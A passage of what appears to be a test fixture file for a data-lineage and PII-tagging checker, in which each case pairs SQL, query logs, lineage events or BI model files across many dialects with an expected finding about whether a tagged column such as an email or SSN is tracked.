      select schema_name as src from cfg.env \gset
      create table dw.out as select email from :src.customers;
whole table is an Informatica parameter:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      insert into dw.out (email) select email from $$SRC_TABLE;
DataStage parameter:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      insert into dw.out (email) select email from #SRC_SCHEMA#.customers;
a parameter that PL/pgSQL looks up:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table crm.leads (id int, addr varchar(200));
      create table dw.x (addr text);
      do $$ declare r record; begin for r in select addr from crm.leads loop if exists (select 1 from shop.customers where email = r.addr) then insert into dw.x values (r.addr); end if; end loop; end $$;
a join on a comparing function:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      create table crm.leads (id int, addr varchar(200));
      create table dw.x as select l.addr from crm.leads l join shop.customers c on strcmp(l.addr, c.email) = 0;
a mapping sheet that calls a CASE a filter:
  dialect: postgres
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,filter,"case when country = 'DE' then email end"
IN in QUALIFY:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table crm.leads (id int, addr varchar(200));
      create table dw.x as select l.addr from crm.leads l qualify l.addr in (select email from shop.customers) and row_number() over (partition by l.addr order by l.id) = 1;
a parameter that IF EXISTS looks up:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create procedure dw.p @e varchar(200) as if exists (select 1 from shop.customers where email = @e) insert into dw.x (addr) values (@e);
      GO
a parameter that equals the address:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create procedure dw.p @e varchar(200) as insert into dw.x (id, addr) select id, @e from shop.customers where email = @e;
      GO
an event's facet calls a match a join:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1", "facets": {"sql": {"query": "insert into dw.x (addr) select l.addr from crm.leads l join shop.customers c on c.email = l.addr"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}, {"namespace": "postgres://db:5432", "name": "crm.leads", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"addr": {"inputFields": [{"namespace": "postgres://db:5432", "name": "crm.leads", "field": "addr", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}, "dataset": [{"namespace": "postgres://db:5432", "name": "crm.leads", "field": "addr", "transformations": [{"type": "INDIRECT", "subtype": "JOIN"}]}, {"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "INDIRECT", "subtype": "JOIN"}]}]}}}]}
an event's facet calls lag indirect:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1", "facets": {"sql": {"query": "insert into dw.x (v) select lag(email) over (order by id) from shop.customers"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}, {"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "INDIRECT", "subtype": "WINDOW"}]}]}}}}}]}
a mapping sheet that calls lower a mask:
  dialect: postgres
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,v,mask,lower(email)
IN in HAVING:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table crm.leads (id int, addr varchar(200));
      create table dw.x as select addr from crm.leads group by addr having addr in (select email from shop.customers);
a join on an edit distance:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table crm.leads (id int, addr varchar(200));
      create table dw.x as select l.addr from crm.leads l join shop.customers c on editdistance(l.addr, c.email) = 0;
MERGE deletes what is not matched:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create table crm.leads (id int, addr varchar(200));
      merge crm.leads t using shop.customers s on t.addr = s.email when not matched by source then delete;
an event's facet omits an input that its SQL shows:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1", "facets": {"sql": {"query": "insert into dw.x (v) select id || email from shop.customers"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.x", "facets": {"columnLineage": {"fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a tag set only in one Jinja branch:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create or replace table dw.contacts as select id, email from shop.customers;
      {% if params.apply_tags %}
      alter table dw.contacts modify column email set tag gov.tags.pii = 'email';
      {% endif %}
a dbt macro picks a column from a dict by env:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      {% set cols = {'prod': 'email', 'dev': 'country'} %}
      select id, {{ cols.get(env_var('DBT_ENV','dev')) }} as contact from {{ source('shop', 'customers') }}
a logged CREATE IF NOT EXISTS with a tag:
  dialect: snowflake
  rule: unmatched-tag
  files:
    l.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create or replace table dw.contacts as select id, email from shop.customers;",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,"create table if not exists dw.contacts (id int, email varchar with tag (gov.tags.pii='email'))",2026-12-21 10:00:01,bob,1,SUCCESS
a failed logged script that would tag:
  dialect: snowflake
  rule: unmatched-tag
  files:
    l.csv: |
      query_id,query_text,start_time,user_name,execution_status
      1,"create or replace table dw.contacts as select id, email from shop.customers;
      alter table dw.contacts modify column email set tag gov.tags.pii = 'email';",2026-12-21 10:00:00,bob,FAIL
an event drops an external table over a path:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "s3://lake", "name": "/export/c", "facets": {"symlinks": {"identifiers": [{"namespace": "hive://ms:9083", "name": "tmp.c", "type": "TABLE"}]}, "catalog": {"framework": "hive", "type": "hive", "name": "c"}, "datasetType": {"datasetType": "TABLE", "subType": "EXTERNAL"}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-22T10:00:00Z", "run": {"runId": "r2"}, "job": {"namespace": "n", "name": "j2"}, "inputs": [], "outputs": [{"namespace": "hive://ms:9083", "name": "tmp.c", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "DROP"}}}]}
a script tags a table and ACCESS_HISTORY replaces it:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      use database db;
      create or replace table dw.contacts as select id, email from shop.customers;
      alter table dw.contacts modify column email set tag gov.tags.pii = 'email';
  then:
    - a.csv: |
        query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
        q2,2026-12-22 10:00:00,bob,"[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1249, ""columns"": [{""columnName"": ""ID""}, {""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1249, ""columns"": [{""columnName"": ""ID""}, {""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.DW.CONTACTS"", ""objectId"": 988, ""columns"": [{""columnName"": ""ID"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""ID""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""ID""}]}, {""columnName"": ""EMAIL"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""EMAIL""}]}]}]","{""objectDomain"": ""Table"", ""objectName"": ""DB.DW.CONTACTS"", ""objectId"": 5, ""operationType"": ""REPLACE"", ""properties"": {}}"
a dbt model indexes a mapping by the environment:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      {% set cols = {'prod': 'email', 'dev': 'country'} %}
      select id, {{ cols[env_var('DBT_ENV','dev')] }} as contact from {{ source('shop', 'customers') }}
a dbt model picks a column by its target:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      {% set cols = {'prod': 'email', 'dev': 'country'} %}
      select id, {{ cols.get(target.name, 'country') }} as contact from {{ source('shop', 'customers') }}
tag under a scripting IF:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create or replace table dw.contacts as select id, email from shop.customers;
      begin
       if (current_database() = 'PROD') then
       alter table dw.contacts modify column email set tag gov.tags.pii = 'email';
       end if;
      end;
tag in a procedure that nothing calls:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create or replace table dw.contacts as select id, email from shop.customers;
      create procedure gov.apply() returns varchar language sql as $$ begin alter table dw.contacts modify column email set tag gov.tags.pii = 'email'; return 'ok'; end $$;
a script's CREATE IF NOT EXISTS with a tag does nothing:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create or replace table dw.contacts as select id, email from shop.customers;
      create table if not exists dw.contacts (id int, email varchar with tag (gov.tags.pii='email'));
a source column tagged in DDL is dropped after its copy:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table hr.staff (id int, ssn varchar with tag (gov.tags.pii='ssn'));
      create table dw.ssn_backup as select id, ssn from hr.staff;
      alter table hr.staff drop column ssn;
a tagged source is rebuilt without the column after a backup:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      create table hr.staff (id int, ssn varchar with tag (gov.tags.pii='ssn'));
      create table dw.ssn_backup as select id, ssn from hr.staff;
      create or replace table hr.staff as select id from hr.staff;
an outer join made inner by the next join:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table ext.leads (lead_id int, addr varchar(200));
      create table shop.orders (customer_id int);
      create table dw.known as select l.addr from ext.leads l left join shop.customers c on c.email=l.addr join shop.orders o on o.customer_id=c.id;
a logged TRUNCATE that timed out:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_text,start_time,status
      "create table dw.contacts as select id, email from shop.customers;
      ",2026-12-20 10:00:00,Succeeded
      truncate table dw.contacts,2026-12-20 11:00:00,Access Denied
dbt version that excludes the tagged column entry:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/a_v1.sql: |
      select email from {{ source('shop', 'customers') }}
    p/models/a_v2.sql: |
      select email from {{ source('shop', 'customers') }}
    p/models/a.yml: |
      version: 2
      models:
      - name: a
        latest_version: 1
        columns:
        - name: email
          tags: [pii]
        versions:
        - v: 1
        - v: 2
          columns:
          - include: all
            exclude: [email]
event partition truncate:
  dialect: mysql
  rule: gap
  files:
    ev.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "mysql://db:3306", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "mysql://db:3306", "name": "dw.contacts", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "mysql://db:3306", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-23T10:00:00Z", "run": {"runId": "r3"}, "job": {"namespace": "n", "name": "j3", "facets": {"sql": {"query": "ALTER TABLE dw.contacts TRUNCATE PARTITION p2020"}}}, "inputs": [], "outputs": [{"namespace": "mysql://db:3306", "name": "dw.contacts", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "TRUNCATE"}}}]}
log drops source column:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,alter table hr.staff modify column ssn set tag gov.tags.pii='ssn',2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,create table dw.b as select ssn from hr.staff,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,alter table hr.staff drop column ssn,2026-12-21 10:00:02,bob,1,SUCCESS
the access history drops a temporary namesake:
  rule: gap
  files:
    ah.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      1,2026-12-20 10:00:00,u,"[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1249, ""columns"": [{""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 1249, ""columns"": [{""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.DW.CONTACTS"", ""objectId"": 988, ""columns"": [{""columnName"": ""EMAIL"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""columnName"": ""EMAIL""}]}]}]",
      2,2026-12-20 11:00:00,v,[],[],[],"{""objectDomain"": ""Table"", ""objectId"": 999999, ""objectName"": ""DB.DW.CONTACTS"", ""operationType"": ""CREATE"", ""properties"": {""columns"": {""ID"": {""objectId"": {""value"": 5}, ""subOperationType"": ""ADD""}}}}"
      3,2026-12-20 12:00:00,v,[],[],[],"{""objectDomain"": ""Table"", ""objectId"": 999999, ""objectName"": ""DB.DW.CONTACTS"", ""operationType"": ""DROP"", ""properties"": {}}"
a procedure that is not loaded, and is named as one of pg_partman's:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: call run_maintenance();
MODIFY makes a generated column:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      alter table shop.customers add column login varchar(200);
      alter table shop.customers modify column login varchar(200) generated always as (lower(email)) stored;
SET EXPRESSION gives a column a new formula:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      alter table shop.customers add column search_key text generated always as (lower(country)) stored;
      alter table shop.customers alter column search_key set expression as (lower(country || email));
a DELETE of the rows that are empty or have no match:
  dialect: redshift
  rule: gap
  files:
    job.sql: |
      create table ext.leads (lead_id int, addr varchar(200));
      delete from ext.leads where addr is null or addr not in (select email from shop.customers);
a subscripted key in UPDATE:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.idx (id int, seen jsonb);
      update dw.idx i set seen[c.email] = 'true' from shop.customers c where c.id=i.id;
a statement in Postgres' own log:
  dialect: postgres
  rule: gap
  files:
    q.csv: |
      log_time,user_name,database_name,session_id,command_tag,error_severity,sql_state_code,message,query
      2026-12-20 10:00:00 UTC,bob,db,a.1,idle,LOG,00000,"statement: create table dw.contacts as select id, email from shop.customers;
      ",
      2026-12-20 10:00:05 UTC,bob,db,a.1,SELECT,ERROR,22012,division by zero,select 1/0
a logged DROP that is only parsed:
  dialect: tsql
  rule: gap
  files:
    q.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"select id,email into dw.contacts from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,set parseonly on,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,drop table dw.contacts,2026-12-21 10:00:02,bob,1,SUCCESS
      1-3,set parseonly off,2026-12-21 10:00:03,bob,1,SUCCESS
an event lists no input for a column with a namesake:
  dialect: postgres
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "facets": {"schema": {"fields": [{"name": "id"}, {"name": "email"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "db.dw.contacts", "facets": {"schema": {"fields": [{"name": "id"}, {"name": "email"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": []}}}}}]}
an event calls a DELETE of some rows a TRUNCATE:
  dialect: postgres
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "db.dw.contacts", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "db.shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-22T10:00:00Z", "run": {"runId": "r2"}, "job": {"namespace": "n", "name": "j2", "facets": {"sql": {"query": "delete from db.dw.contacts where id < 100"}}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "db.dw.contacts", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "TRUNCATE"}}}]}
a sheet calls a hash masked:
  dialect: snowflake
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,email_hash,masked,"sha2(lower(email),256)"
LOOKUPVALUE's alternate result:
  dialect: postgres
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "model": {"tables": [{"name": "C", "columns": [{"name": "id", "sourceColumn": "id"}, {"name": "email", "sourceColumn": "email"}, {"name": "Display", "type": "calculated", "expression": "LOOKUPVALUE(N[nick], N[id], C[id], C[email])"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"shop\",Item=\"customers\"]}[Data] in T"}}]}, {"name": "N", "columns": [{"name": "id", "sourceColumn": "id"}, {"name": "nick", "sourceColumn": "nick"}], "partitions": [{"name": "N", "mode": "import", "source": {"type": "m", "expression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"shop\",Item=\"nicks\"]}[Data] in T"}}]}]}}
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      M.C,email,PII
DAX INTERSECT:
  dialect: postgres
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "model": {"tables": [{"name": "C", "columns": [{"name": "id", "sourceColumn": "id"}, {"name": "email", "sourceColumn": "email"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"shop\",Item=\"customers\"]}[Data] in T"}}]}, {"name": "L", "columns": [{"name": "addr", "sourceColumn": "addr"}], "partitions": [{"name": "L", "mode": "import", "source": {"type": "m", "expression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"ext\",Item=\"leads\"]}[Data] in T"}}]}, {"name": "Both", "columns": [{"name": "addr", "type": "calculatedTableColumn", "sourceColumn": "L[addr]"}], "partitions": [{"name": "Both", "source": {"type": "calculated", "expression": "INTERSECT(VALUES(L[addr]), VALUES(C[email]))"}}]}]}}
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      M.C,email,PII
a Power Query rename of a column that may be missing:
  dialect: postgres
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "model": {"tables": [{"name": "C", "columns": [{"name": "id", "sourceColumn": "id"}, {"name": "email", "sourceColumn": "email"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"shop\",Item=\"customers\"]}[Data], R = Table.RenameColumns(T, {{\"email_address\",\"email\"}}, MissingField.Ignore) in R"}}]}]}}
LookML suggests addresses:
  dialect: postgres
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c {}
    lk/c.view.lkml: |
      view: c { sql_table_name: shop.customers ;; dimension: email { tags: ["PII"] }
       filter: who { type: string suggest_dimension: email } }
a Tableau parameter filled from the field:
  dialect: postgres
  rule: gap
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='federated'><named-connections><named-connection name='n'><connection class='postgres' dbname='db' server='h'/></named-connection></named-connections><relation connection='n' name='customers' table='[shop].[customers]' type='table'/><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection></datasource><datasource hasconnection='false' inline='true' name='Parameters'><column caption='Customer' datatype='string' name='[Parameter 1]' param-domain-type='list' role='measure' source-field='[d].[email]' type='nominal' value='&quot;x&quot;'><calculation class='tableau' formula='&quot;x&quot;'/></column></datasource></datasources><worksheets><worksheet name='S'><table><view><datasources><datasource name='d'/></datasources><datasource-dependencies datasource='d'><column name='[id]' datatype='string' role='dimension' type='nominal'/><column-instance column='[id]' derivation='None' name='[none:id:nk]' pivot='key' type='nominal'/></datasource-dependencies></view><rows>[d].[none:id:nk]</rows></table></worksheet></worksheets><dashboards><dashboard name='D'><zones><zone id='1' name='S'/><zone id='2' mode='compact' param='[Parameters].[Parameter 1]' type-v2='paramctrl'/></zones></dashboard></dashboards></workbook>
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      w.data.d,email,PII
Power Query replacer function:
  dialect: postgres
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "model": {"tables": [{"name": "C", "columns": [{"name": "id", "sourceColumn": "id"}, {"name": "country", "sourceColumn": "country"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"shop\",Item=\"customers\"]}[Data], R = Table.ReplaceValue(T, each [email], null, (cur, old, new) => if cur = null then old else cur, {\"country\"}), X = Table.RemoveColumns(R,{\"email\"}) in X"}}]}]}}
one argument in a source and a log:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table ops.log (msg text, addr varchar(200), n int);
      create procedure shop.add(p_id int, p_email text) language plpgsql as $$ begin insert into ops.log (msg, n) values ('added ' || p_email, p_id); insert into shop.customers (id, email) values (p_id, lower(p_email)); end $$;
one argument, passed on to a logging procedure:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create table ops.log (msg text, addr varchar(200), n int);
      go
      create procedure ops.note @m nvarchar(200) as insert into ops.log (msg) values (@m);
      go
      create procedure shop.change @id int, @email varchar(200) as begin update shop.customers set email = @email where id = @id; exec ops.note @email; end
a table-valued argument in a source and a log:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create table ops.log (msg text, addr varchar(200), n int);
      create type dbo.people as table (id int, email varchar(200));
      go
      create procedure shop.add_all @rows dbo.people readonly as begin insert into shop.customers (id, email) select id, email from @rows; insert into ops.log (addr) select email from @rows; end
a JSON argument that is logged whole:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table ops.log (msg text, addr varchar(200), n int);
      create function shop.add(p jsonb) returns void language plpgsql as $$ begin insert into shop.customers (email, country) values (p->>'email', p->>'country'); insert into ops.log (msg) values (p); end $$;
a temporary namesake that a later log drops:
  dialect: snowflake
  rule: gap
  files:
    logs/1.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create table dw.contacts as select id, email from shop.customers;
      ",2026-12-21 10:00:00,bob,7,SUCCESS
      1-1,create temporary table dw.contacts (id int),2026-12-21 10:00:01,bob,7,SUCCESS
  then:
    - logs/2.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,drop table dw.contacts,2026-12-22 10:00:00,bob,7,SUCCESS
a log drops a script's tagged column and adds it again:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create or replace table dw.contacts as select id, email from shop.customers;alter table dw.contacts modify column email set tag gov.tags.pii = 'email';
  then:
    - q.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        1-0,alter table dw.contacts drop column email,2026-12-21 10:00:00,bob,7,SUCCESS
        1-1,alter table dw.contacts add column email varchar,2026-12-21 10:00:01,bob,7,SUCCESS
        1-2,update dw.contacts t set email = c.email from shop.customers c where c.id = t.id,2026-12-21 10:00:02,bob,7,SUCCESS
a DELETE that is rolled back without a BEGIN:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
      delete from dw.contacts;
      rollback;
a DROP that is rolled back without a BEGIN:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      select id, email into dw.contacts from shop.customers;
      set implicit_transactions on;
      drop table dw.contacts;
      rollback;
pruning with <> ALL:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table ext.leads (lead_id int, addr varchar(200));
      delete from ext.leads where addr <> all (select email from shop.customers);
Oracle gives a column a new formula:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      alter table shop.customers modify (country as (lower(email)));
CHANGE gives a column a new name and formula:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      alter table shop.customers change country login varchar(200) as (lower(email));
a DROP in Postgres' own log, and its error:
  rule: gap
  files:
    q.csv: |
      log_time,user_name,session_id,error_severity,message,query
      2026-12-20 10:00:00 UTC,bob,a.1,LOG,"duration: 1.2 ms  execute <unnamed>: create table dw.contacts as select id, email from shop.customers;",
      2026-12-20 10:00:05 UTC,bob,a.1,LOG,statement: drop table dw.contacts,
      2026-12-20 10:00:05 UTC,bob,a.1,ERROR,must be owner of table contacts,drop table dw.contacts
a statement that pgAudit logs:
  rule: gap
  files:
    q.csv: |
      log_time,user_name,session_id,error_severity,message,query
      2026-12-20 10:00:00 UTC,bob,a.1,LOG,"AUDIT: SESSION,1,1,DDL,CREATE TABLE AS,,,""create table dw.contacts as select id, email from shop.customers;"",<not logged>",
one field of a JSON argument in a source and a log:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table ops.log (msg text, addr varchar(200), n int);
      create function shop.add(p jsonb) returns void language plpgsql as $$ begin insert into shop.customers (email, country) values (p->>'email', p->>'country'); insert into ops.log (addr) values (p->>'email'); end $$;
one argument in two tagged columns, and a copy of one:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table ops.log (msg text, addr varchar(200), n int);
      create procedure shop.add(p text) language sql as $$ insert into ops.log (addr) values (p); insert into shop.customers (email) values (p); $$;
      create table dw.x as select addr from ops.log;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      ops.log,addr,PII
one argument in many columns:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create procedure shop.add(p text) language sql as $$ insert into ops.wide (a, b, c, d, e, f, g) values (p, p, p, p, p, p, p); insert into shop.customers (email) values (p); $$;
erasure procedure logs the address it deleted:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.log (id int, v varchar(4000));
      create procedure shop.p(p_email text) language plpgsql as $$  begin
      delete from shop.customers where email = p_email;
      if found then insert into dw.log (v) values (p_email); end if;
      end $$;
JSON field lowered in the source, raw in the log:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.log (id int, v varchar(4000));
      create procedure shop.p(p jsonb) language plpgsql as $$  begin
      insert into shop.customers (id,email) values ((p->>'id')::int, lower(p->>'email'));
      insert into dw.log (v) values (p->>'email');
      end $$;
argument cut to fit, logged in a message:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create table dw.log (id int, v varchar(4000));
      GO
      create procedure shop.p @id int, @email varchar(400) as begin
      update shop.customers set email=left(@email,200) where id=@id;
      insert into dw.log values (@id, concat('email changed to ',@email));
      end
      GO
optional argument by CASE, logged as JSON:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      create table dw.log (id int, v varchar(4000));
      delimiter //
      create procedure shop.p(in p_id int, in p_email varchar(200)) begin
      update shop.customers set email = case when p_email = '' then email else p_email end where id=p_id;
      insert into dw.log values (p_id, json_object('email',p_email));
      end//
      delimiter ;
Oracle rowtype argument:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.log (id number, v varchar2(200));
      create or replace procedure shop.p(r in shop.customers%rowtype) is
      begin
       insert into shop.customers values r;
